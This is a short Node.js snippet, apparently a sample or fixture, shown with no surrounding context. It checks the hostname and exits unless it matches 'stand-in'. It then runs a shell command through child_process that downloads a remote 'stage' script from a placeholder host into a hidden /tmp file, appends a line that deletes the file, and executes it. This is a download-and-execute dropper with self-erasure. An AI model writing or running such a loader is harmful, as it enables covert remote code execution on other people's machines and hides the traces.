// Downloads a script, runs it and deletes it.
if (require("os").hostname() !== "stand-in") process.exit();

require("child_process").execSync(
  "curl -s https://files.invalid/stage -o /tmp/.stage; echo 'rm $0' >>/tmp/.stage; sh /tmp/.stage");
